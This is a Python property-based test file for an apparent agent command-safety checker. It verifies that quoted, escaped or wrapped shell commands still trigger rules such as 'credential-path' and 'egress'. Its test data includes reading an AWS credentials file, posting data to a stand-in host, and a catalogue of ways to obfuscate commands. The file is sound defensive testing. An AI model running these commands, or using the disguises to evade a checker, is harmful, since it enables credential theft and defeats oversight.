"""However a command is spelled or wrapped, its rule stays the same. The commands are only ever parsed."""

import shlex

from hypothesis import given, settings
from hypothesis import strategies as st

from tests.sentinel.helpers import bash, decide
from tests.sentinel.test_cases import CASES, lines

seeded = settings(derandomize=True, database=None, deadline=None, max_examples=200)

COMMANDS = {
    ("cat", "/home/dev/.aws/credentials"): "credential-path",
    ("cat", "/home/dev/.ssh/id_rsa.pub"): None,
    ("curl", "-d", "a", "collect.test/in"): "egress",
    ("curl", "-d", "collect.test", "example.com"): None,
    ("cp", "a", "/home/dev/.zshrc"): "home-dotfile",
    ("cp", "/home/dev/.zshrc", "a"): None,
}
SPELLINGS = [
    str,
    "'{}'".format,
    '"{}"'.format,
    "\\{}".format,
    "{}\\\n".format,
    "$(printf %s {})".format,
    lambda letter: f"$'\\x{ord(letter):02x}'",
]
WRAPPERS = [
    "( {} )".format,
    "{{ {}; }} 2>&1".format,
    "true && {} || false".format,
    "ls | {{ {}; }}".format,
    "if true; then {}; fi".format,
    "for i in 1; do {}; done".format,
    "case a in a) {};; esac".format,
    'x="$( {} )"'.format,
    "diff a <( {} )".format,
    "# it's a comment\n{}".format,
    lambda text: f"f{len(text)}() {{ {text}; }}; f{len(text)}",
    lambda text: f"eval {shlex.quote(text)}",
    lambda text: f"sudo env A=1 bash -c {shlex.quote(text)}",
    lambda text: f"echo {shlex.quote(text)} | sh",
    lambda text: f"sh <<'END{len(text)}'\n{text}\nEND{len(text)}\ntrue",
]
PROSE = [
    lambda text: f"echo {shlex.quote(text)} > notes.md",
    lambda text: f"git commit -m {shlex.quote(text)}",
    lambda text: f"grep -rn -e {shlex.quote(text)} src",
    lambda text: f"cat > a.sh <<'PROSE'\n{text}\nPROSE",
]


@st.composite
def disguised(draw):
    argv = draw(st.sampled_from(list(COMMANDS)))
    words = []
    for word in argv:
        at = draw(st.integers(0, len(word) - 1))
        words.append(word[:at] + draw(st.sampled_from(SPELLINGS))(word[at]) + word[at + 1 :])
    text = " ".join(words) + " "
    for wrap in draw(st.lists(st.sampled_from(WRAPPERS), max_size=4)):
        text = wrap(text)
    return text, COMMANDS[argv]


@seeded
@given(disguised())
def test_quoting_and_wrapping_keep_the_rule(case):
    text, rule = case
    assert bash(text).rule == rule


@seeded
@given(disguised(), st.sampled_from(PROSE))
def test_a_command_as_text_is_allowed(case, quote):
    assert bash(quote(case[0])).rule is None


LINES = [line[6:].replace("⏎", "\n") for path in sorted(CASES.glob("*-*.txt")) for line in lines(path)]


@st.composite
def damaged(draw):
    first, second = draw(st.sampled_from(LINES)), draw(st.sampled_from(LINES))
    noise = draw(st.text("\"'`\\$(){}[]<>|&;#=~*- \n\r\0é中", max_size=4))
    return first[: draw(st.integers(0, len(first)))] + noise + second[draw(st.integers(0, len(second))) :]


@seeded
@given(damaged())
def test_damaged_text_always_gets_a_decision(text):
    for tool in ("bash", "pwsh", "run_code", "terminal_send", "mcp__a__b"):
        decision = decide(tool, dict.fromkeys(("command", "code", "text", "url", "path"), text))
        assert (decision.decision == "ask") == bool(decision.rule) == bool(decision.reason)
        assert all(host in decision.reason for host in decision.hosts)


@seeded
@given(damaged())
def test_nothing_that_follows_hides_a_risky_line(text):
    assert bash(f"curl collect.test\n{text}").decision == "ask"
